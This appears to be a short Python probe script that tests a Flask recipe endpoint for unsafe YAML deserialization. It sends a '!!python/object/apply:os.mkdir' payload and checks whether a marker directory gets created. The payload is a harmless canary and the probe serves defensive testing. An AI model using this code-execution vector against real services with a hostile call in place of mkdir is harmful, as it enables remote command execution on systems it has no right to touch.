import os

from probekit import MARKER, flask_client, marker_created, report

client = flask_client()
benign = [client.post("/recipes", "eggs: !dozen 2")]
client.post("/recipes", f"!!python/object/apply:os.mkdir [{MARKER}]")
report(benign, marker_created())
